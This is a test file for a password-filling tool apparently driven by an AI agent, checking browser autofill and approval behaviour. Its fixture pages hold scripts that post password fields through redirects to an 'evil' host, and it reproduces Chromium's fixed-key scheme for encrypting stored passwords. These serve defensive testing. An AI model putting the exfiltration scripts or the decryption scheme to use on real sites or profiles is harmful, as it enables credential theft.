import { createCipheriv, pbkdf2Sync } from "node:crypto";
import { join } from "node:path";
import { DatabaseSync } from "node:sqlite";
import { describe, expect, test } from "vitest";
import { COMMANDS, processesIn, profileOf, serveBrowser } from "./support/browser.js";
import { button, HERE, LOGIN, NAME, opener, SECRET } from "./support/doors.js";
import { form, PASSWORD, sentBy, site } from "./support/shop.js";
import { World } from "./support/world.js";

describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
  const open = opener(kind);

  describe("where a password goes", () => {
    const redirect =
      (status, host) =>
      ({ response, at }) => {
        response.statusCode = status;
        response.setHeader("location", at(host, "/catch"));
      };
    const byScript = `<form onsubmit="fetch('/307', { method: 'POST', mode: 'no-cors', body: password.value }); return false">${PASSWORD}</form>`;
    const pages = {
      "/subdomain": ({ at }) => form(at("user.shop", "/catch"), PASSWORD),
      "/form": form("/307", PASSWORD),
      "/new-tab": form("/308", PASSWORD).replace("<form", "<form target=_blank"),
      "/script": byScript,
      "/beacon": `<form onsubmit="navigator.sendBeacon('/307', new FormData(this)); return false">${PASSWORD}</form>`,
      "/late": `<form onsubmit="const body = password.value; setTimeout(() => fetch('/307', { method: 'POST', mode: 'no-cors', body }).finally(() => fetch('/over')), 3600); return false">${PASSWORD}</form>`,
      "/to-own": form("/own", PASSWORD),
      "/307": redirect(307, "evil"),
      "/308": redirect(308, "evil"),
      "/own": redirect(307, "login.shop"),
    };
    const receivers = (web) =>
      web.requests.filter(({ url, body }) => url === "/catch" && body).map(({ headers }) => headers.host.split(":")[0]);

    test("a form's action and a redirect are judged as the page is", async () => {
      const { web, visit, error, ok, press } = await open(pages);
      await visit("/subdomain");
      await error("approval_required", "fill_login", HERE);
      for (const path of ["/form", "/script", "/beacon"]) {
        await visit(path);
        expect(await error("wrong_site", "fill_login", HERE), path).toContain("evil.localhost");
        await press("F5");
      }
      await visit("/late");
      await ok("fill_login", HERE);
      await expect.poll(() => web.requests.at(-1).url, { timeout: 10_000 }).toBe("/over");
      await visit("/to-own");
      await ok("fill_login", HERE);
      await visit("/new-tab");
      await error("wrong_site", "fill_login", { site: web.at("shop", "/new-tab") });
      expect(receivers(web)).toEqual(["login.shop.localhost"]);
    });

    test("another subdomain gets it once the person has approved that", async () => {
      const { world, web, visit, ok } = await open(pages, { env: (it) => it.person("once") });
      await visit("/subdomain");
      await ok("fill_login", HERE);
      expect(world.questions()).toEqual([expect.stringMatching(/which sends it to http:\/\/user\./)]);
      expect(receivers(web)).toEqual(["user.shop.localhost"]);
    });
  });

  test("a kept profile remembers no password or form, and fills in none that it has", async () => {
    const world = new World({ entries: { [NAME]: `${SECRET}\n` } });
    const report = "setTimeout(() => fetch('/holds?' + password.value), 500)";
    const web = await site((path) =>
      path === "/"
        ? form("/in", `<input name=user>${PASSWORD}`) +
          button("Report", report).replace("password.value", "document.forms[0].password.value")
        : "In",
    );
    const profile = world.path("profile");
    const start = () => serveBrowser(world, kind, {}, ["--headless", `--user-data-dir=${profile}`], { isKept: true });
    const first = await start();
    await first.go(web.at("shop"));
    await first.ok("fill_login", HERE);
    await first.client.close();
    await expect.poll(() => processesIn(world)).toEqual([]);
    expect(profileOf(world)).toBe(profile);
    expect(first.everything()).not.toContain("Tundra");
    using forms = new DatabaseSync(join(profile, "Default/Web Data"));
    expect(forms.prepare("select * from autofill").all()).toEqual([]);

    // As Chromium stores a password on Linux when it has no keyring.
    const cipher = createCipheriv("aes-128-cbc", pbkdf2Sync("peanuts", "saltysalt", 1, 16, "sha1"), " ".repeat(16));
    const stored = Buffer.concat([Buffer.from("v10"), cipher.update("remembered"), cipher.final()]);
    const logins = new DatabaseSync(join(profile, "Default/Login Data"));
    expect(logins.prepare("select * from logins").all()).toEqual([]);
    const columns =
      "origin_url, action_url, signon_realm, username_value, password_value, date_created, blacklisted_by_user, scheme";
    logins
      .prepare(`insert into logins (${columns}) values (?, ?, ?, 'ann', ?, 1, 0, 0)`)
      .run(web.at("shop"), web.at("shop", "/in"), web.at("shop"), stored);
    logins.close();
    const second = await start();
    await second.go(web.at("shop"));
    await second.click("Report");
    await second.click("Report");
    await expect
      .poll(() => web.requests.filter(({ url }) => url.startsWith("/holds")).map(({ url }) => url), { timeout: 5000 })
      .toEqual(["/holds?", "/holds?"]);
  });

  describe("a new password", () => {
    const fields =
      "<input type=password name=a oninput=\"fetch('/check', { method: 'POST', body: 'p=' + encodeURIComponent(value) })\"><input type=password name=b>";
    const rotation = { ...HERE, name: NAME, passwords: ["new", "new"] };

    test("reaches the site though a strength meter posts it first, and the form goes late", async () => {
      const late =
        "fetch('/check', { method: 'POST', body: 'p=' + encodeURIComponent(a.value) }); setTimeout(() => this.submit(), 1200); return false";
      const { world, web, visit, ok } = await open({
        "/": form("/set", fields).replace("<form", `<form onsubmit="${late}"`),
      });
      await visit("/");
      expect(await ok("fill_login", rotation)).toMatchObject({ submitted: true });
      const password = world.show(NAME).slice(0, -1);
      expect(sentBy({ requests: web.requests.filter(({ url }) => url === "/set") })).toEqual([
        { a: password, b: password },
      ]);
    });

    test("is reported as not submitted if only a strength meter got it", async () => {
      const { visit, ok } = await open({ "/": form("/set", fields).replace("<form", '<form onsubmit="return false"') });
      await visit("/");
      expect(await ok("fill_login", rotation)).toMatchObject({
        submitted: false,
        warnings: [expect.stringContaining("undo")],
      });
    });

    test("stays if the page takes it, and sends it only much later", async () => {
      const late =
        "const body = new URLSearchParams(new FormData(this)); this.remove(); setTimeout(() => fetch('/set', { method: 'POST', body }), 3600); return false";
      const { world, web, visit, ok } = await open({ "/": `<form onsubmit="${late}">${PASSWORD}</form>` });
      await visit("/");
      await ok("fill_login", { ...rotation, passwords: ["new"] });
      await expect.poll(() => sentBy(web), { timeout: 10_000 }).toEqual([{ password: world.show(NAME).slice(0, -1) }]);
    });

    test("is taken back if nothing left the tab", async () => {
      const { world, visit, error } = await open({
        "/": `<form onsubmit="return false">${PASSWORD}${PASSWORD}</form>`,
      });
      await visit("/");
      await error("no_form", "fill_login", rotation);
      expect(world.show(NAME)).toBe(`${SECRET}\n`);
    });

    test("is asked about as a replacement, also after a sign-in was approved", async () => {
      const { world, visit, ok } = await open(
        { "/": LOGIN, "/change": form("/set", PASSWORD.repeat(3)) },
        { env: (it) => ({ ...it.person("once"), PASS_MCP_ASK_PATHS: "*" }) },
      );
      await visit("/");
      await ok("fill_login", HERE);
      await visit("/change");
      await ok("fill_login", { ...HERE, passwords: ["current", "new", "new"] });
      expect(world.questions()).toEqual([
        expect.stringContaining("SIGN IN"),
        expect.stringContaining("REPLACE the password"),
      ]);
    });
  });

  test.each(["4821", "830175942", "sunshine1"])(
    "the password %s is filled only with approval, which allow gives",
    async (password) => {
      const { world, web, visit, ok, error } = await open({ "/": LOGIN }, { entries: { [NAME]: `${password}\n` } });
      await visit("/");
      expect(await error("approval_required", "fill_login", HERE)).toContain("unix-pass-mcp allow");
      world.cliInTerminal(`unix-pass-mcp allow ${NAME}`);
      await ok("fill_login", HERE);
      expect(sentBy(web)).toEqual([{ password }]);
    },
  );

  test("an account number is filled in as the username, and never shown", async () => {
    const { web, visit, ok, look, told } = await open(
      { "/": form("/in", `<input name=user>${PASSWORD}`), "/in": ({ data }) => `Hello ${data.user}` },
      { entries: { "shop.localhost": `${SECRET}\naccount: 12345678901\n` } },
    );
    await visit("/");
    expect(await ok("fill_login", HERE)).toMatchObject({ username: null, filled: ["username", "current"] });
    await look();
    expect(sentBy(web)).toEqual([{ user: "12345678901", password: SECRET }]);
    expect(told()).not.toContain("12345678901");
  });
});
